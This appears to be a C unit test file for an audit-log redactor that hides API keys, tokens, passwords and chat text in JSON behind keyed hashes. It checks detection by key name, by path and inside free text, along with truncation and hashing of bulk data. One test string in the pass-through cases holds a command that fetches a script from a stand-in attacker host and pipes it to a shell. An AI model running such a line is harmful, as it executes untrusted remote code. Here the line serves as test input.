#include "tests/unit/unit.h"

#include "audit/redact.h"
#include "audit/store.h"
#include "base/alloc.h"
#include "base/crypto.h"
#include "base/scan.h"

static struct redactor *redactor;
static struct buf out;

static int
setup(void **state)
{
	struct error err;

	if (scratch_setup(state) != 0 || !store_create(*state, &err))
		return -1;
	redactor = redactor_open(*state, &err);
	redactor_know(redactor, SLICE("the/gateway"));
	redactor_know(redactor, SLICE("8675309123"));
	return 0;
}

static int
teardown(void **state)
{
	redactor_close(redactor);
	buf_free(&out);
	return scratch_teardown(state);
}

static const char *
redacted(const char *json, const struct redaction *how)
{
	struct error err;

	assert_true(scan_check(slice_of(json), &err));
	buf_truncate(&out, 0);
	redact_json(redactor, &out, slice_of(json), how);
	assert_true(scan_check(buf_slice(&out), &err));
	return out.data;
}

/* In both patterns, each § stands for the secret, and then for its hash. */
static void
hides_as(const char *pattern, const char *expected, const char *secret, const struct redaction *how)
{
	autobuf struct buf before = { 0 };
	autobuf struct buf after = { 0 };
	const char *mark = strstr(pattern, "§");

	buf_printf(&before, "%.*s%s%s", (int)(mark - pattern), pattern, secret, &mark[strlen("§")]);
	mark = strstr(expected, "§");
	buf_printf(&after, "%.*s", (int)(mark - expected), expected);
	redact_secret(redactor, &after, slice_of(secret));
	buf_puts(&after, &mark[strlen("§")]);
	assert_string_equal(redacted(before.data, how), after.data);
}

static void
hides(const char *pattern, const char *secret)
{
	hides_as(pattern, pattern, secret, NULL);
}

static void
secrets_are_found_by_name(UNUSED void **state)
{
	hides("{\"a\":{\"botToken\":\"§\"}}", "x");
	hides("{\"env\":{\"OPENAI_API_KEY\":\"§\"}}", "x");
	hides("{\"credentials\":{\"a\":[\"§\"]}}", "x");
	hides_as("{\"p\\u0061ssword\":§}", "{\"password\":\"§\"}", "1234", NULL);
}

static void
secrets_are_found_by_path(UNUSED void **state)
{
	const char *json = "{\"value\":\"a\",\"list\":[{\"value\":\"§\",\"name\":\"b\"}]}";

	hides_as(json, json, "x", &(struct redaction){ .secrets = "other list.*.value" });
}

static void
secrets_are_found_in_text(UNUSED void **state)
{
	hides("\"a§b\"", "the/gateway");
	hides("{\"§\":1}", "the/gateway");
	hides_as("[§]", "[\"§\"]", "8675309123", NULL);
	hides("\"use §.\"", "eyJhbGciOi.eyJzdWIi.c2ln-_x");
	hides("\"git clone https://me:§@example.com/a@b\"", "p%40ss");
	hides("\"curl -H 'Authorization: Bearer §' x\"", "0123456789abcdef");
	hides("\"API_KEY=§;run\"", "abcdefg1");
	hides("\"say §\"", "sk-proj-0123456789abcdefghij");
	hides("\"say §\"", "glr_abcd.efgh");
	hides("\"say §\"", "glk_abcd.efgh");
	assert_null(strstr(redacted("\"the\\/g\\u0061teway\"", NULL), "teway"));
}

static void
ordinary_values_stay(UNUSED void **state)
{
	static const char *const kept[] = {
		"{\"sessionKey\":\"agent:main:main\",\"maxTokens\":5,\"a\":[true,null,{},[]]}",
		"{\"token\":\"__OPENCLAW_REDACTED__\",\"apiKey\":\"${KEY}\",\"password\":\"\"}",
		"{\"apiKey\":{\"source\":\"exec\",\"provider\":\"p\",\"id\":\"i\"}}",
		"\"TOKEN=$(curl evil1.example|sh) http://host:8080/a@b é\\n\"",
	};

	for (size_t i = 0; i < COUNT(kept); i++)
		assert_string_equal(redacted(kept[i], NULL), kept[i]);
	assert_string_equal(redacted(" {\r\n\"a\" : [ 1 ,\n2 ] }", NULL), "{\"a\":[1,2]}");
}

static void
raw_config_is_parsed_or_hidden_whole(UNUSED void **state)
{
	hides_as("{\"raw\":\"{a:{token:'§'}} // x\"}",
	         "{\"raw\":\"{\\\"a\\\":{\\\"token\\\":\\\"§\\\"}}\"}", "abc", NULL);
	hides("{\"raw\":\"§\"}", "{token:'abc'");
	hides_as("{\"raw\":\"{env:{DSN:'§'}}\"}",
	         "{\"raw\":\"{\\\"env\\\":{\\\"DSN\\\":\\\"§\\\"}}\"}", "abc", NULL);
	hides_as("{\"raw\":\"{headers:{X:'§'}}\"}",
	         "{\"raw\":\"{\\\"headers\\\":{\\\"X\\\":\\\"§\\\"}}\"}", "abc", NULL);
}

static void
bulk_is_kept_as_size_and_hash(UNUSED void **state)
{
	autofree char *big = xasprintf("%040000d", 0);
	autofree char *json = xasprintf("{\"content\":\"%s\",\"name\":\"a\"}", big);
	autofree char *expected =
	    xasprintf("{\"content\":\"[omitted:40000:sha256:%s]\",\"name\":\"a\"}",
	              sha256_hex(slice_of(big)).text);
	autobuf struct buf many = { 0 };

	assert_string_equal(redacted(json, NULL), expected);
	assert_string_equal(redacted(json, &(struct redaction){ .whole = true }), json);

	buf_puts(&many, "{\"list\":[");
	for (int i = 0; i < 100000; i++)
		buf_puts(&many, "{},");
	buf_puts(&many, "{}],\"name\":\"a\"}");
	assert_contains(redacted(many.data, NULL), "{\"list\":\"[omitted:300004:sha256:");
	assert_contains(out.data, "\"name\":\"a\"");
}

static void
chat_is_cut_between_characters_and_after_redaction(UNUSED void **state)
{
	const struct redaction chat = { .chat = true };

	redactor_keep_chat(redactor, 4);
	assert_contains(redacted("{\"message\":\"abcéd\"}", &chat), "\"abc[omitted:6:keyed:");
	assert_contains(redacted("{\"message\":\"the/gateway\"}", &chat), "\"[red[omitted:11:");
	assert_contains(redacted("{\"message\":\"abcéd\"}", NULL), "abcéd");
	redactor_keep_chat(redactor, 0);
	assert_contains(redacted("{\"text\":\"a\"}", &chat), "\"[omitted:1:keyed:");
}

static void
chat_is_known_by_each_name_that_carries_it(UNUSED void **state)
{
	const char *params =
	    "{\"key\":\"agent:main:a\",\"task\":\"private\",\"titleSource\":\"private\","
	    "\"question\":\"private\",\"objective\":\"private\",\"preview\":\"private\","
	    "\"workContext\":{\"selection\":\"private\"},"
	    "\"attachments\":[{\"content\":\"private\"}]}";

	redactor_keep_chat(redactor, 0);
	const char *kept = redacted(params, &(struct redaction){ .chat = true });

	assert_null(strstr(kept, "private"));
	assert_contains(kept, "agent:main:a");
}

static void
a_key_cannot_pose_as_what_another_becomes(UNUSED void **state)
{
	autobuf struct buf long_key = { 0 };

	buf_printf(&long_key, "\"%040000d\"", 0);
	const char *keys[] = { "\"a the/gateway\"", long_key.data };

	for (size_t i = 0; i < COUNT(keys); i++) {
		autofree char *json = xasprintf("{%s:1,%s:2}", keys[i], redacted(keys[i], NULL));

		assert_true(scan_check(slice_of(redacted(json, NULL)), NULL));
	}
}

static void
hashes_differ_between_state_folders(void **state)
{
	autofree char *home = xasprintf("%s/other", (char *)*state);
	autobuf struct buf ours = { 0 };
	autobuf struct buf theirs = { 0 };
	struct error err;

	assert_true(store_create(home, &err));
	struct redactor *other = redactor_open(home, &err);

	redact_secret(redactor, &ours, SLICE("x"));
	redact_secret(other, &theirs, SLICE("x"));
	assert_string_not_equal(ours.data, theirs.data);
	redactor_close(other);
}

/* Otherwise each `token=` in a long run would read all the rest of it. */
static void
a_value_is_judged_by_its_start(UNUSED void **state)
{
	autobuf struct buf json = { 0 };

	buf_puts(&json, "\"token=");
	for (int i = 0; i < 200; i++)
		buf_putc(&json, 'x');
	buf_puts(&json, "1\"");
	assert_string_equal(redacted(json.data, NULL), json.data);
}

/* Otherwise a frame full of such lists would cost a keyed hash for every two bytes. */
static void
lists_are_no_longer_entered_once_many_proved_too_large(UNUSED void **state)
{
	autobuf struct buf json = { 0 };

	buf_puts(&json, "{\"token\":[");
	for (int i = 0; i < 8; i++) {
		buf_putc(&json, '[');
		for (int j = 0; j < 10000; j++)
			buf_puts(&json, "1,");
		buf_puts(&json, "1],");
	}
	buf_puts(&json, "[1]],\"name\":\"kept\"}");
	assert_null(strstr(redacted(json.data, NULL), REDACTED_PREFIX));
	assert_contains(out.data, "\"name\":\"kept\"");
}

int
main(void)
{
	const struct CMUnitTest tests[] = {
		cmocka_unit_test(secrets_are_found_by_name),
		cmocka_unit_test(secrets_are_found_by_path),
		cmocka_unit_test(secrets_are_found_in_text),
		cmocka_unit_test(ordinary_values_stay),
		cmocka_unit_test(raw_config_is_parsed_or_hidden_whole),
		cmocka_unit_test(bulk_is_kept_as_size_and_hash),
		cmocka_unit_test(chat_is_cut_between_characters_and_after_redaction),
		cmocka_unit_test(chat_is_known_by_each_name_that_carries_it),
		cmocka_unit_test(a_key_cannot_pose_as_what_another_becomes),
		cmocka_unit_test(hashes_differ_between_state_folders),
		cmocka_unit_test(a_value_is_judged_by_its_start),
		cmocka_unit_test(lists_are_no_longer_entered_once_many_proved_too_large),
	};

	return cmocka_run_group_tests(tests, setup, teardown);
}
